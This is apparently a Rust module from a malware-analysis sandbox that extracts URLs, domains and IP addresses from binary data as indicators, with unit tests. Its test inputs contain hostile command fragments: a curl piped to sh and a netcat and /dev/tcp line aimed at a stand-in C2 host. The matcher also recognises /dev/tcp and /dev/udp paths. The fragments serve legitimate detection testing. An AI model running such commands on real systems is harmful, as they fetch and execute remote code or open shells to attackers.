//! Finds URLs, domains and addresses in raw bytes.

use std::net::{IpAddr, Ipv4Addr};

use memchr::{memchr_iter, memmem};
use vivarium_model::report::IndicatorKind;

/// Raise this with any change to what the search finds, so that the strings of clean guests are collected again.
pub const VERSION: u32 = 1;

const MAX_URL_BYTES: usize = 2048;
const MAX_NAME_BYTES: usize = 253;
const SCHEMES: [&str; 13] =
    ["stratum+tcp", "stratum+ssl", "https", "http", "tftp", "sftp", "ftp", "wss", "ws", "ircs", "irc", "tcp", "socks5"];
const RESERVED_ENDINGS: [&str; 4] = ["test", "example", "invalid", "onion"];
/// A domain outside a URL needs one of these TLDs, because most others are also file extensions or attribute names.
const PLAIN_ENDINGS: [&str; 16] =
    ["com", "net", "org", "biz", "xyz", "top", "site", "online", "club", "ru", "cn", "su", "tk", "pw", "ir", "br"];

#[derive(Clone, Debug, PartialEq, Eq)]
pub struct Found<'a> {
    pub kind: IndicatorKind,
    pub text: &'a str,
    /// Whether the text ends at a string terminator, and not in the middle of other data.
    pub is_whole: bool,
}

/// Returns the strings to record for a clean guest. They include URLs and domains that run on into other data, because
/// a program may cut them out.
pub fn all(bytes: &[u8]) -> Vec<String> {
    let embedded = memchr_iter(b'.', bytes).filter_map(|dot| {
        let length = bytes[dot + 1..].iter().take(8).take_while(|byte| byte.is_ascii_lowercase()).count();
        let ending = &bytes[dot + 1..][..length];
        PLAIN_ENDINGS.iter().any(|plain| plain.as_bytes() == ending).then_some(())?;
        str::from_utf8(&bytes[name_start(bytes, dot)..=dot + length]).ok()
    });
    candidates(bytes).map(|found| found.text).chain(embedded).map(String::from).collect()
}

fn name_start(bytes: &[u8], dot: usize) -> usize {
    dot - bytes[..dot].iter().rev().take(MAX_NAME_BYTES).take_while(|byte| is_name_byte(byte)).count()
}

pub fn find(bytes: &[u8]) -> impl Iterator<Item = Found<'_>> {
    candidates(bytes).filter(|found| found.kind != IndicatorKind::Url || host_of(found.text).is_some())
}

fn candidates(bytes: &[u8]) -> impl Iterator<Item = Found<'_>> {
    let mut next_free = 0;
    let names = memchr_iter(b'.', bytes).filter_map(move |dot| {
        (dot >= next_free).then_some(())?;
        next_free = dot + bytes[dot..].iter().take_while(|byte| is_name_byte(byte)).count();
        name_at(bytes, dot, next_free)
    });
    memmem::find_iter(bytes, b"://").filter_map(|at| url_at(bytes, at)).chain(names)
}

fn is_name_byte(byte: &u8) -> bool {
    byte.is_ascii_alphanumeric() || matches!(byte, b'.' | b'-' | b'_')
}

fn ends_a_string(byte: Option<&u8>) -> bool {
    byte.is_none_or(|byte| b"\0\t\n\r \"'`<>|)],;\\".contains(byte))
}

fn url_at(bytes: &[u8], colon: usize) -> Option<Found<'_>> {
    let has = |scheme: &&str| {
        colon >= scheme.len() && bytes[colon - scheme.len()..colon].eq_ignore_ascii_case(scheme.as_bytes())
    };
    let start = colon - SCHEMES.into_iter().find(has)?.len();
    let is_url_byte = |byte: &&u8| byte.is_ascii_graphic() && !b"\"'`<>|\\^{}();$".contains(byte);
    let end = start + bytes[start..].iter().take(MAX_URL_BYTES).take_while(is_url_byte).count();
    let text = str::from_utf8(&bytes[start..end]).ok()?.trim_end_matches(['.', ',', ':', '!', '?', '*', '&']);
    let text = if text.contains('[') { text } else { text.trim_end_matches(']') };
    Some(Found { kind: IndicatorKind::Url, text, is_whole: ends_a_string(bytes.get(end)) })
}

/// Returns a URL's host, if that is an IP address or a name with a real or reserved TLD.
pub fn host_of(url: &str) -> Option<&str> {
    let authority = url.split_once("://")?.1.split(['/', '?', '#']).next()?.rsplit('@').next()?;
    let host = match authority.strip_prefix('[') {
        Some(bracketed) => bracketed.split(']').next()?,
        None => authority.split(':').next()?,
    };
    (host.parse::<IpAddr>().is_ok() || is_domain(host)).then_some(host)
}

/// Whether a registered domain is one of those set aside for tests and documentation, or an onion address.
pub fn is_reserved(domain: &str) -> bool {
    domain.split_once('.').is_some_and(|(name, ending)| name == "example" || RESERVED_ENDINGS.contains(&ending))
}

pub fn is_domain(name: &str) -> bool {
    let name = name.to_lowercase();
    let Some((_, ending)) = name.rsplit_once('.') else { return false };
    let is_label = |label: &str| (1..=63).contains(&label.len()) && label.bytes().all(|byte| is_name_byte(&byte));
    let has_ending =
        RESERVED_ENDINGS.contains(&ending) || psl::suffix(name.as_bytes()).is_some_and(|suffix| suffix.is_known());
    name.len() <= MAX_NAME_BYTES && name.split('.').all(is_label) && has_ending
}

fn name_at(bytes: &[u8], dot: usize, end: usize) -> Option<Found<'_>> {
    let start = name_start(bytes, dot);
    // Shorter names arise by chance in compiled code.
    if !(7..=MAX_NAME_BYTES).contains(&(end - start)) {
        return None;
    }
    let before = &bytes[..start];
    let opens = before.last().is_none_or(|byte| !byte.is_ascii_graphic() || b"\"'`=:(,[|;".contains(byte));
    let closes = ends_a_string(bytes.get(end)) || b":/".contains(&bytes[end]);
    (closes && (opens || before.ends_with(b"/dev/tcp/") || before.ends_with(b"/dev/udp/"))).then_some(())?;
    let text = str::from_utf8(&bytes[start..end]).ok()?;
    let ending = text.rsplit('.').next()?;
    let kind = match text.parse::<Ipv4Addr>().map(|address| address.octets()) {
        // Without a port, these are nearly always version numbers or object identifiers.
        Ok([0..=4, ..] | [5..=9 | 11..=15, 0..=15, ..]) if !bytes[end..].starts_with(b":") => return None,
        Ok([1..=223, .., 1..=254]) => IndicatorKind::Ip,
        Err(_) if RESERVED_ENDINGS.contains(&ending) || PLAIN_ENDINGS.contains(&ending) => {
            let is_code = text.contains(|character: char| character == '_' || character.is_ascii_uppercase())
                || ["self.", "this.", "-"].iter().any(|start| text.starts_with(start));
            (!is_code && is_domain(text)).then_some(IndicatorKind::Domain)?
        }
        _ => return None,
    };
    Some(Found { kind, text, is_whole: true })
}

#[cfg(test)]
mod tests {
    use super::*;

    fn all(bytes: &[u8]) -> Vec<&str> {
        find(bytes).map(|found| found.text).collect()
    }

    #[test]
    fn urls_end_where_the_code_around_them_resumes() {
        let text = b"curl 'https://a.test/x?y=1'|sh; (see http://203.0.113.5:81/b.) \x07ftp://[2001:db8::1]/c\0";
        assert_eq!(all(text), ["https://a.test/x?y=1", "http://203.0.113.5:81/b", "ftp://[2001:db8::1]/c"]);
    }

    #[test]
    fn names_and_addresses_stand_alone() {
        assert_eq!(
            all(b"\0gate.evil.test\0 nc 203.0.113.9 80 >/dev/tcp/c2.example/1"),
            ["gate.evil.test", "203.0.113.9", "c2.example"]
        );
    }

    #[test]
    fn code_is_not_mistaken_for_indicators() {
        assert_eq!(
            all(b"setup.py libc.so.6 regex.test(x) self.top 1.2.13.1 2.5.4.3 http://%s/a http://$HOST/ 255.255.255.0"),
            [""; 0]
        );
    }
}
